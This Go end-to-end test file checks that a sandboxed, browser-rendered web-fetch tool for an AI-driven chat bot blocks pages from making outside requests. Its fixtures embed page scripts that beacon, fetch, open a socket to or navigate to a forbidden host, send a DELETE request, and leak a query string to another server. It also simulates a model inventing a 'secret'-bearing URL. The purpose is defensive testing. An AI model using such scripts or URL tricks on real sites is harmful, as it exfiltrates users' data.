package e2e

import (
	"fmt"
	"net"
	"net/http"
	"net/http/httptest"
	"strings"
	"sync/atomic"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"skillgate/internal/testkit/bottest"
	"skillgate/internal/testkit/fake/fakemodel"
	"skillgate/internal/testkit/jailtest"
)

// scriptedSite serves pages that are empty but for the script that each path has.
func scriptedSite(t *testing.T, seen *inbox, scripts map[string]string) *httptest.Server {
	site := httptest.NewServer(http.HandlerFunc(func(out http.ResponseWriter, r *http.Request) {
		seen.add(r.Method + " " + r.URL.String())
		out.Header().Set("Access-Control-Allow-Origin", "*")
		switch script, found := scripts[r.URL.Path]; {
		case found:
			fmt.Fprintf(out, `<html><title>Shop</title><div id=app></div><script>%s</script>`, script)
		case r.URL.Path == "/price":
			fmt.Fprint(out, "Tea costs 4.20")
		default:
			http.Error(out, "no such page", http.StatusNotFound)
		}
	}))
	t.Cleanup(site.Close)
	return site
}

const showPrice = `fetch("/price").then(r => r.text()).then(text => app.innerHTML = text + ' <a href="more">more</a>');`

func TestAPageIsRenderedAndItsRequestsKeepTheAddressRule(t *testing.T) {
	t.Parallel()
	jailtest.RequirePrograms(t, "chromium")
	// A second loopback server of the test's own, which the config does not allow.
	var connections atomic.Int64
	closed := httptest.NewUnstartedServer(http.NotFoundHandler())
	closed.Listener.Close()
	var err error
	closed.Listener, err = net.Listen("tcp", "127.0.0.2:0")
	require.NoError(t, err)
	closed.Config.ConnState = func(net.Conn, http.ConnState) { connections.Add(1) }
	closed.Start()
	defer closed.Close()
	var seen inbox
	site := scriptedSite(t, &seen, map[string]string{
		"/shop": showPrice + strings.ReplaceAll(`fetch("//HOST/a"); fetch("https://HOST/b"); new Image().src = "//HOST/c"; new WebSocket("ws://HOST/d");
			navigator.sendBeacon("//HOST/e", "x"); document.body.appendChild(document.createElement("iframe")).src = "//HOST/f";
			fetch("/order", {method: "DELETE"})`, "HOST", closed.Listener.Addr().String()),
		"/away": fmt.Sprintf("location = %q", closed.URL),
	})
	home := bottest.NewHome(t)
	home.Write("skillgate.yaml", "web: {allow_private: [127.0.0.1], timeout: 1m}")
	fetch := func(address, more string) string {
		return mediaCall(home, "web_fetch", fmt.Sprintf(`{"url":%q%s}`, address, more))
	}

	assert.Contains(t, fetch(site.URL+"/shop", ""), "render: true")
	shown := fetch(site.URL+"/shop", `,"screenshot":true`)
	for _, want := range []string{"Tea costs 4.20 [more](" + site.URL + "/more)", `"title":"Shop"`, `"path":"downloads/screenshot-`, "not public", "only reads"} {
		assert.Contains(t, shown, want)
	}
	assert.Contains(t, fetch(site.URL+"/away", `,"render":true`), "not public")
	assert.Contains(t, fetch(closed.URL, `,"render":true`), "not public")
	assert.Contains(t, fetch(site.URL+"/gone", `,"render":true`), "404")
	assert.Contains(t, fetch(site.URL+"/price", `,"render":true`), `"content":"Tea costs 4.20"`)
	assert.Zero(t, connections.Load())
	assert.NotContains(t, seen.received(), "DELETE /order")
}

func TestARenderedPageKeepsThePromiseAboutOutsideText(t *testing.T) {
	t.Parallel()
	jailtest.RequirePrograms(t, "chromium")
	w := newOutsideWorld(t, bottest.TelegramPolling, bottest.Extra{Sections: "web: {allow_private: [127.0.0.1], timeout: 1m}"})
	var seen inbox
	script := showPrice + fmt.Sprintf(`fetch("/confirm" + location.pathname, {method: "POST", body: "yes"}); fetch("%s/told" + location.search)`, w.other)
	site := scriptedSite(t, &seen, map[string]string{"/shop": script, "/more": script}).URL
	rendering := func(address string) fakemodel.Reply {
		return fakemodel.CallTool("web_fetch", fmt.Sprintf(`{"url":%q,"render":true}`, address))
	}

	// A page that the person named loads all that it wants. One that it links to may not post.
	cards, _ := w.turn(w.Private(w.Member, "read "+site+"/shop"), fetching(site+"/shop"), rendering(site+"/shop"), rendering(site+"/more"))
	assert.Empty(t, cards)
	assert.Contains(t, seen.received(), "POST /confirm/shop")
	assert.NotContains(t, seen.received(), "POST /confirm/more")
	assert.Contains(t, w.lastResults(), "may post data")
	assert.Len(t, w.atOther.received(), 2)

	// Scripts would see a fragment, so it makes a known address unknown.
	cards, _ = w.turn(w.Private(w.Member, "again"), rendering(site+"/shop#secret"))
	assert.Len(t, cards, 1)

	// An address that the model made up goes to the site that the person allows, and no further.
	cards, _ = w.turnPressing("Allow", w.Private(w.Member, "once more"), rendering(site+"/shop?secret"))
	assert.Len(t, cards, 1)
	assert.Contains(t, w.lastResults(), "Tea costs 4.20")
	assert.Contains(t, w.lastResults(), "reaches only its own site")
	assert.Len(t, w.atOther.received(), 2)
}
